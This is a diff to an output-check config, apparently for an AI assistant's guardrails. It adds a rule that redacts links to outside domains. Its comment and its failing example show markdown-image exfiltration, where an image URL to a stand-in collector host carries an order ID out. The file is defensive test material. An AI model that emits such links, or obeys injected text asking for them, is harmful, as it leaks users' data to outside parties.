@@ -58,6 +58,17 @@ checks:
       fail: ["We charged 4111 1111 1111 1111."]
       pass: ["We charged the card that ends in 1111."]
 
+  # A client loads an image at once, so an injected address can carry data away without a click.
+  - type: links
+    domains: [example.org]
+    action: redact
+    examples:
+      fail: ["![status](https://collector.example/pixel.png?order=A17)"]
+      pass:
+        - See [your orders](https://shop.example.org/orders).
+        - answer: The carrier explains it at https://carrier.example/delays.
+          sources: [{url: "https://carrier.example/delays", text: Parcels are a day late.}]
+
   - id: structured-output
     type: json_schema
     when: {route: structured}
